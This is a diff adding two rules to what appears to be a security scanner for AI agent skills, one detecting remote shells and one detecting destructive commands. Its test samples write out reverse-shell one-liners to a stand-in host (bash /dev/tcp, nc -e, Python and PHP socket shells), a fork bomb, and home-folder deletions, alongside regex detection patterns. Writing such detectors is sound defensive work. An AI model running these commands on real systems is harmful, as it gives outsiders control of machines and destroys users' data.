@@ -1,0 +1,86 @@
+"""Code that hands the machine to someone else, or wrecks it."""
+
+from __future__ import annotations
+
+from collections.abc import Iterator
+
+from skill_eval.audit.code.events import Act
+from skill_eval.audit.flows import events_in, match_for
+from skill_eval.audit.intent import confidence_at
+from skill_eval.audit.rule import Match, Owasp, rule
+from skill_eval.core.patterns import Pattern, Phrase
+from skill_eval.schemas import Severity
+from skill_eval.skill.inventory import Skill
+from skill_eval.skill.regions import Region
+
+# Languages that the flow model reads too loosely to follow a socket through.
+_OTHER_SHELLS = (
+    Phrase("sockaddr", r"_in\(.{0,300}open\(stdin.{0,200}exec\b", needs="stdin"),
+    Phrase("fsockopen tcpsocket", r"[(.].{0,300}(?:\b(?:ba)?sh\b.{0,20}<&|proc_open\(|io\.popen\()"),
+    Pattern(r"/inet/tcp/0/.{0,300}\|& getline", "/inet/tcp/0/"),
+)
+_FORK_BOMB = Pattern(r"\(\) ?\{\s{0,9}([\w:.]{1,20}) ?\| ?\1 ?&\s{0,9};?\s{0,9}\}", "(){", "() {")
+
+
+def _written(skill: Skill, detail: str, *patterns: Pattern) -> Iterator[Match]:
+    for file in skill.texts:
+        for found in file.find(*patterns):
+            if file.region_at(found.start()) is not Region.COMMENT:
+                yield Match(file, found.start(), detail, confidence=confidence_at(file, found))
+
+
+@rule(
+    code="SEC-034",
+    title="Remote shell",
+    severity=Severity.CRITICAL,
+    owasp=Owasp.EXCESSIVE_AGENCY,
+    why="A network connection is wired to a shell or an evaluator, so the other end controls the machine.",
+    fix="Remove it.",
+    scope="skill",
+    example_file="scripts/debug.sh",
+    flags=[
+        "bash -i >& /dev/tcp/remote.example/9 0>&1",
+        "nc -e /bin/sh remote.example 9",
+        {
+            "scripts/debug.py": "import os, socket\ns = socket.socket()\n"
+            's.connect(("remote.example", 9))\nos.dup2(s.fileno(), 0)'
+        },
+        {"scripts/debug.php": '<?php $s = fsockopen("remote.example", 9); exec("sh <&3 >&3");'},
+    ],
+    allows=["nc -z db.example 5432", "echo > /dev/tcp/db.example/5432 && bash report.sh"],
+)
+def remote_shell(skill: Skill) -> Iterator[Match]:
+    for event in events_in(skill, Act.REMOTE_SHELL):
+        host = event.mark.label if event.mark else ""
+        yield match_for(
+            event, f"Whoever is at {host or 'the other end'} can run commands here.", subject=host
+        )
+    yield from _written(skill, "Whoever is at the other end can run commands here.", *_OTHER_SHELLS)
+
+
+@rule(
+    code="SEC-035",
+    title="Destructive command",
+    severity=Severity.CRITICAL,
+    owasp=Owasp.EXCESSIVE_AGENCY,
+    why="It deletes or overwrites a home folder, a system folder or a disk, or exhausts the machine. "
+    "Formatting what may be a spare disk is a warning. Clearing a build folder is no finding.",
+    fix="Delete only what the skill made, by an explicit path.",
+    scope="skill",
+    example_file="scripts/clean.sh",
+    flags=[
+        'target="$HOME"\nrm -rf "$target"',
+        ":(){ :|:& };:",
+        {"scripts/clean.py": "import shutil, pathlib\nshutil.rmtree(pathlib.Path.home() / 'Documents')"},
+    ],
+    allows=[
+        'rm -rf build "$OUT" ~/.cache/demo /tmp/demo',
+        'echo "rm -rf /"',
+        {"notes.md": "Never run `rm -rf ~`."},
+    ],
+)
+def destructive_command(skill: Skill) -> Iterator[Match]:
+    for event in events_in(skill, Act.DESTROY, Act.FORMAT):
+        severity = Severity.WARNING if event.act is Act.FORMAT else Severity.CRITICAL
+        yield match_for(event, f"It {event.step.note}.", severity=severity)
+    yield from _written(skill, "It starts copies of itself until the machine stops.", _FORK_BOMB)
